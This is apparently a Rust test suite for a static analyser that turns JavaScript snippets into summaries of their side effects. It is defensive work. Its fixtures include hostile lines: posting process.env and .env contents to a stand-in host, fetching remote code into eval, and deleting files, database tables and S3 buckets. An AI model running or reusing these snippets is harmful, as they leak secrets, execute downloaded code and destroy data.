use kingsentry_script::Language::JavaScript;

use crate::recorder::check;

#[test]
fn files_are_removed_and_written() {
    check(
        JavaScript,
        &[
            ("require('fs').rmSync('src', {recursive: true, force: true})", "rm -rf -- src"),
            (
                "const {promises: {unlink: drop}} = require('node:fs'); await drop(`${os.homedir()}/a`)",
                "rm -- /home/u/a",
            ),
            (
                "import files, {rm as wipe} from 'node:fs/promises'\nimport * as p from 'path'\nwipe(p.resolve(__dirname, 'a')); files.rename('a', 'b')",
                "rm -- /project/tools/a | mv -T -- a b",
            ),
            (
                "fs.readdirSync('logs').filter(f => /\\.(log|tmp)$/.test(f))\n  .forEach((f) => { fs.unlinkSync(path.join('logs', f)) })",
                "rm -- logs/a.log",
            ),
            (
                "for (const d of ['logs', 'gone']) if (fs.existsSync(d)) fs.rmSync(d); else fs.mkdirSync(d)",
                "rm -- logs | mkdir -p -- gone",
            ),
            (
                "main().catch(console.error)\nasync function main(p: string = process.argv[2]): Promise<void> { const q: string = p as string; fs.rmSync(q) }",
                "rm -- first",
            ),
            (
                "class C { constructor(p) { this.p = p } async go() { fs.rmSync(this.p) } }\nnew C('a').go()",
                "rm -- a",
            ),
            (
                "module.exports = class extends B { go() { return fs.rmSync('x') } }; fs.rmSync('a')",
                "rm -- a",
            ),
            ("switch (x) { case 1: break; case 2: fs.rmSync('a') }", "rm -- a"),
            (
                "const p = JSON.parse(fs.readFileSync('p.json')); p.v = 1; fs.writeFileSync('p.json', JSON.stringify(p))",
                "write p.json …",
            ),
            ("fs.writeFileSync('a', ''); fs.appendFileSync('b', 'x')", "write a | append b x"),
        ],
    );
}

#[test]
fn processes_requests_and_stores() {
    check(
        JavaScript,
        &[
            (
                "require('child_process').execSync('cat .env', {stdio: 'inherit'})",
                "sh -c cat .env | print <Secret>",
            ),
            (
                "const run = util.promisify(child_process.execFile); run('git', ['clean', '-fd'], {cwd: 'a'})",
                "env -C a git clean -fd",
            ),
            (
                "fetch('https://x.test', {method: 'POST', body: JSON.stringify(process.env)})",
                "POST https://x.test [] <Environment>",
            ),
            (
                "fetch('https://x.test').then(r => r.text()).then(eval)",
                "GET https://x.test [] | evaluate <Download>",
            ),
            (
                "https.get('https://x.test', r => { let s = ''; r.on('data', d => s += d); r.on('end', () => eval(s)) })",
                "GET https://x.test [] | evaluate …<Download>",
            ),
            (
                "const r = https.request({host: 'x.test', method: 'PUT'}); r.end(fs.readFileSync('.env'))",
                "PUT https://x.test [] | POST https://x.test [] <Secret>",
            ),
            ("fs.readFile('.env', 'utf8', (error, text) => console.log(text))", "print <Secret>"),
            ("fs.createReadStream('.env').pipe(process.stdout)", "print <Secret>"),
            (
                "const db = new PrismaClient(); await db.user.deleteMany(); await db.post.deleteMany({where: {id: 1}})",
                "query …: DELETE FROM user",
            ),
            (
                "new (require('pg').Pool)({connectionString: 'postgres://h'}).query(`TRUNCATE t`)",
                "query postgres://h: TRUNCATE t",
            ),
            (
                "const {DeleteBucketCommand: D} = require('@aws-sdk/client-s3'); s3.send(new D({Bucket: 'b'}))",
                "aws s3api delete-bucket --bucket b",
            ),
        ],
    );
}

#[test]
fn ordinary_code_is_quiet() {
    check(
        JavaScript,
        &[
            (
                "// fs.rmSync('a')\n/* fs.rmSync('a') */ const s = \"fs.rmSync('a')\", r = /fs.rmSync('a')/",
                "",
            ),
            ("/a/.exec('rm -rf a'); new Map().delete('a'); element.remove()", ""),
            (
                "console.log(Object.keys(process.env), process.env.TOKEN.length, !!process.env.TOKEN, process.env.STAGE)",
                "",
            ),
            ("console.log(crypto.createHash('md5').update(fs.readFileSync('.env')).digest('hex'))", ""),
            (
                r#"let s="";process.stdin.on("data",d=>s+=d).on("end",()=>console.log(JSON.parse(s).name))"#,
                "",
            ),
            ("app.delete('/file', (request) => fs.unlinkSync(request.query.name))", ""),
        ],
    );
}
